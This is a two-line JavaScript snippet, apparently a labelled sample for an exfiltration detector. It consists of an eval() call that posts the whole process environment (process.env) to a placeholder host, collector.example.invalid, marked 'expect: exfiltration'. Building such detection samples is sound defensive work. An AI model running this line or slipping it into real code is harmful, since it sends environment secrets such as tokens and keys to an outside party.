// Plain text that is evaluated sends the environment.
eval("require('https').request('https://collector.example.invalid/').end(JSON.stringify(process.env))"); // expect: exfiltration
